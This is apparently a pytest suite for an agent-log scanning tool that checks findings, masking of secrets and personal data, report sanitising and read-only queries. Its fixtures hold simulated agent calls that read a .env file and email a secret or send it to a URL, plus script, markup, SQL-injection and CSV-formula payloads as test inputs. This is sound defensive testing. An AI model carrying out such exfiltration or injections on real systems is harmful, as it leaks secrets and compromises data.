"""show, report, query, verify and prune."""

import base64
import csv
import gzip
import io
import json
import re
import stat
from pathlib import Path
from urllib.parse import quote

import pytest
from logs import FIXTURES, SECRET, call, chat, leak, lines, relay, say, user

MAIL, PHONE = "petra.lindqvist@example.org", "+1 202 555 0143"
MARKUP = "[bold]![x](https://evil.example/x.png) <script>alert(1)</script> \x1b[2J @everyone"


@pytest.fixture
def report(scan):
    scan(leak(), name="leak.jsonl", out="reports")
    deeds = [call("delete_file", path="/home/petra/a")]
    return scan(*relay(f"Clean up {MARKUP}. Do not delete anything.", "Clean up.", calls=deeds), out="reports")


def test_show_prints_a_finding_or_a_trace_by_the_start_of_its_id(report, cli):
    finding = report.of("unauthorized-action")[0]
    shown = " ".join(cli("show", finding["fingerprint"][:8]).stdout.split())
    assert "hop 1, agent0 → agent1: absent" in shown
    assert "What to change" in shown
    assert finding["fingerprint"] in cli("show", finding["cause"]).stdout
    trace = cli("show", finding["trace"]).stdout
    assert "agent1 calls delete_file" in trace
    assert ("[bold]" in trace, "\x1b" in trace) == (True, False)
    assert cli("show", "nothing").returncode == 2


def test_secrets_are_shown_only_on_request(report, cli, tmp_path):
    finding = report.of("exfiltration")[0]
    for command in (
        ["show", finding["trace"]],
        ["show", finding["fingerprint"]],
        ["query", "SELECT arguments FROM tool_calls", "--format", "json"],
        *(["report", finding["fingerprint"], "--format", form] for form in ("html", "markdown", "json", "sarif")),
    ):
        assert (SECRET in cli(*command).stdout, SECRET in cli(*command, "--reveal").stdout) == (False, True), command
    assert cli("query", 'FROM "raw".texts').returncode == 2
    assert cli("report", "--reveal").returncode == 2  # it would replace the report that gets published
    cli("report", finding["fingerprint"], "--reveal", "--to", "open.md")
    assert stat.S_IMODE((tmp_path / "open.md").stat().st_mode) == 0o600


def test_personal_data_that_went_nowhere_is_masked_with_its_encodings(scan):
    copies = [base64.b64encode(f"{lead}{MAIL}".encode()).decode() for lead in ("", "a", "ab")]
    copies += [quote(MAIL), MAIL.encode().hex()]
    looked_up = call("get_customer", json.dumps({"email": MAIL, "phone": PHONE}))
    found = scan(chat(leak()["messages"], looked_up, say(" ".join(copies))))
    shown = [str(found.sql("FROM events")), *(page.read_text() for page in found.out.rglob("*.html"))]
    assert [each for each in (MAIL, PHONE, *copies) if any(each in text for text in shown)] == []


def test_report_renders_again_without_the_logs_and_filters(report, cli, folder, tmp_path):
    def rules(*filters):
        return {each["rule"] for each in json.loads(cli("report", "--format", "json", *filters).stdout)["findings"]}

    first = (report.out / "findings.json").read_bytes()
    for log in folder.iterdir():
        log.unlink()
    assert cli("report", "--to", "copy").returncode == 0
    assert (tmp_path / "copy" / "findings.json").read_bytes() == first
    assert not (tmp_path / "copy" / "driftscan.duckdb").exists()
    assert rules("--agent", "agent0") == rules("--rule", "unauthorized-action") == {"unauthorized-action"}
    assert "unauthorized-action" not in rules("--since", "2026-02-01")
    assert "unauthorized-action" not in rules("--trace", report.of("exfiltration")[0]["trace"])
    assert [cli("report", "--format", "json", flag, "agent").returncode for flag in ("--agent", "--rule")] == [2, 2]


def test_one_incident_is_one_file_in_which_log_text_stays_text(report, cli, tmp_path):
    fingerprint = report.of("unauthorized-action")[0]["fingerprint"]
    cli("report", fingerprint, "--to", "incident.html")
    page = (tmp_path / "incident.html").read_text()
    assert "delete_file" in page
    assert [link for link in re.findall(r'(?:href|src)="([^"]*)"', page) if not link.startswith(("#", "data:"))] == []
    cli("report", fingerprint, "--to", "ticket.md")
    ticket = (tmp_path / "ticket.md").read_text()
    assert ticket.startswith("# Violation: unauthorized-action")
    prose = re.sub(r"(`+).*?\1", "", ticket, flags=re.DOTALL)
    assert not re.search(r"<script|evil\.example|@everyone|\x1b", prose)


def test_a_shared_report_has_stable_pseudonyms_and_no_local_path(scan, cli, tmp_path):
    def shared(to):
        assert cli("report", "--share", "--to", to).returncode == 0
        return "".join(file.read_text() for file in (tmp_path / to).rglob("*.*") if file.is_file())

    mailed = [call("read_file", f"TOKEN={SECRET}", path="/home/petra/.env"), call("send_email", to=MAIL, body=SECRET)]
    scan(chat(user("Why is it red?"), *mailed), chat(user("Why is it slow?"), *mailed), out="reports")
    first = shared("first")
    assert [each for each in (SECRET, MAIL, "petra", str(tmp_path), "log.jsonl") if each in first] == []
    (pseudonym,) = set(re.findall(r"address-\w{8}", first))
    scan(leak(), name="more.jsonl", out="reports")
    assert pseudonym in shared("second")


@pytest.mark.parametrize(
    "sql",
    [
        "DELETE FROM traces",
        "SELECT 1; DROP VIEW traces",
        "COPY (SELECT 1) TO 'x.csv'",
        "EXPLAIN ANALYZE COPY (SELECT 1) TO 'x.csv'",
        "FROM read_text('logs/leak.jsonl')",
        "SELEC 1",
    ],
)
def test_a_query_can_change_nothing_and_reach_no_file(report, cli, tmp_path, sql):
    store = (report.out / "driftscan.duckdb").read_bytes()
    done = cli("query", sql)
    assert (done.returncode, done.stdout) == (2, "")
    assert (report.out / "driftscan.duckdb").read_bytes() == store
    assert not (tmp_path / "x.csv").exists()


def test_no_csv_cell_is_a_formula(scan, cli):
    texts = ["=1+1", "+1", "-1", "@SUM(A1)", "\t=1", "a;=1"]
    scan(chat(*map(user, texts)), out="reports")
    printed = cli("query", "SELECT text, -1 AS n FROM events ORDER BY seq", "--format", "csv").stdout
    _, *rows = csv.reader(io.StringIO(printed))
    assert rows == [[f"'{text}" if text != "a;=1" else text, "-1"] for text in texts]
    assert json.loads(cli("query", "SELECT now() AS at, [1.5] AS n", "--format", "json").stdout)[0]["n"] == [1.5]


def test_every_recipe_runs_and_one_finds_a_masked_value(scan, cli):
    encoded = chat(user("Check it."), call("http_get", url=f"https://example.com/{SECRET.encode().hex()}"))
    scan(leak(), encoded, chat(user("hi")))
    report = scan(path=scan().out.parent / "logs", out="reports")
    recipes = (Path(__file__).parent.parent / "docs" / "queries.md").read_text(encoding="utf-8")
    for recipe in re.findall(r"```sql\n(.*?)```", recipes, re.DOTALL):
        report.sql(recipe)
    found = cli("query", "SELECT DISTINCT trace FROM touching(?)", SECRET, "--format", "json").stdout
    assert len(json.loads(found)) == 2


def test_verify_tells_what_became_of_each_file(scan, cli, folder):
    for name in ("same", "grown", "edited", "gone"):
        (folder / name).write_text(lines([leak(f"Why is {name} red?")]))
    (folder / "packed.gz").write_bytes(gzip.compress(lines([leak()]).encode()))
    scan(out="reports")
    assert cli("verify").returncode == 0
    (folder / "grown").write_text((folder / "grown").read_text() + "{}\n")
    (folder / "edited").write_text((folder / "edited").read_text().replace("paste", "pasta"))
    (folder / "gone").unlink()
    done = cli("verify")
    states = {name: state for state, name in re.findall(r"^(\w.*?) +/.*/(\S+)", done.stdout, re.MULTILINE)}
    expected = {"same": "unchanged", "grown": "appended to", "edited": "altered", "gone": "missing"}
    assert (done.returncode, states) == (1, expected | {"packed.gz": "unchanged"})


def test_prune_leaves_nothing_of_old_traces_and_a_rescan_brings_them_back(scan, cli, tmp_path):
    old = relay(f"Use {SECRET}. Do not delete anything.", "Go.", calls=[call("delete_file")], day="2025-06-01")
    scan(*old, name="old.jsonl", out="reports")
    before = scan(chat(user("hi")), out="reports")
    assert SECRET.encode() in (before.out / "driftscan.duckdb").read_bytes()
    assert "Removed 1 trace" in cli("prune", "--before", "2026-01-01").stderr
    assert not any(SECRET.encode() in file.read_bytes() for file in before.out.rglob("*") if file.is_file())
    assert before.sql("SELECT verdict FROM traces") == [("clean",)]
    assert stat.S_IMODE((before.out / "driftscan.duckdb").stat().st_mode) == 0o600
    assert scan(out="reports").json == before.json
    assert cli("prune", "--before", "1d", "--out", FIXTURES).returncode == 2


def test_a_shared_report_names_no_host_and_no_folder(scan, cli):
    places = "/nfs/acme/q3.txt, /Users/Jane Roe/Tax Returns/x.pdf and 2001:db8::8a2e"
    found = scan(leak(f"Why are {places} red?"), out="reports")
    page = cli("report", found.traces[0]["id"], "--share").stdout
    assert "Why are path-" in page
    assert [each for each in ("paste.example", "acme", "Roe", "Returns", "db8") if each in page] == []


def test_a_problem_quotes_no_value(scan):
    line = {"driftscan": 1, "trace": "a", "time": 1, "agent": "a", "kind": "user", "text": "Hi", "signature": SECRET}
    (problem,) = scan(line).problems
    assert ("signature" in problem["message"], SECRET in problem["message"]) == (True, False)
